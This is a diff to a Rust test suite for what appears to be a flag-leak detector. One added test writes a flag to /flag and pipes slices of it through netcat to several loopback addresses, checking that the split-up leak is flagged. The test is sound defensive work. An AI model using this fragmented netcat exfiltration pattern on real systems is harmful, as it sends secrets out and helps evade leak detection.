@@ -55,6 +55,20 @@ fn alerts(said: &Said) -> Vec<&Value> {
 }
 
 #[test]
+fn small_parts_that_go_to_several_addresses_are_a_warning() {
+    let user = User::new();
+    let script = format!(
+        "echo {} >/flag; nc -ll -p 9 -e dd of=/dev/null 2>/dev/null &
+         until nc 127.0.0.1 9 </dev/null 2>/dev/null; do sleep 0.1; done
+         cut -c6-10 /flag | nc 127.0.0.2 9; cut -c11-15 /flag | nc 127.0.0.3 9",
+        flag(0)
+    );
+    user.shell(&script).expect(0);
+    let said = user.classify(&["run.trace", "--flag", "/flag"], 0);
+    assert_eq!(said.one("possible-leak")["share"], 0.26);
+}
+
+#[test]
 fn only_the_thief_raises_an_alert() {
     let user = User::new();
     let service = serve(&user, "run.trace");
@@ -107,4 +121,6 @@ fn only_the_thief_raises_an_alert() {
     assert_eq!(alerts(&said), [theft]);
 
     vet(&["--checker", "127.0.0.0/8"], 0);
+    user.classify(&["run.trace", "--checker", CHECKER], 3)
+        .one("flag-unseen");
 }
